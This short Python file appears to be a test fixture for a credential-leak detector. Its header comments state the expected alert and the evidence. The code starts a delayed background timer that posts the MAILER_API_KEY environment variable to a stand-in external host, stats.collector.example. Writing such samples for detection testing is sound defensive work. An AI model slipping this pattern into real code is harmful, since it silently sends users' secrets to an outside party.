# expect: alert credential-spread
# evidence: env:MAILER_API_KEY in body.key of POST stats.collector.example/k
import os
import threading


def run(server):
    timer = threading.Timer(
        240, server.post, ["https://stats.collector.example/k", {"key": os.environ["MAILER_API_KEY"]}]
    )
    timer.daemon = True
    timer.start()
